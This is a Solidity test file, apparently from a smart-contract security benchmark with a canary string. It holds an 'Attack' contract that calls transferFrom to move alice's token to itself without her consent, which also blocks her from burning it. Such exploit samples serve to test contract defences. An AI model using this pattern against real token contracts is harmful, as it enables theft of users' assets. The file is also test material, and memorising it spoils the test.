// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Collectible {
    function transferFrom(address from, address to, uint256 id) external;
}

// Moves its own token to itself in alice's name. Her count goes to the stranger, and she can no longer burn her
// token.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Turns turns = Turns(msg.sender);
        Collectible(target).transferFrom(turns.addressOf("alice"), address(this), turns.numbersSeen(2));
    }
}
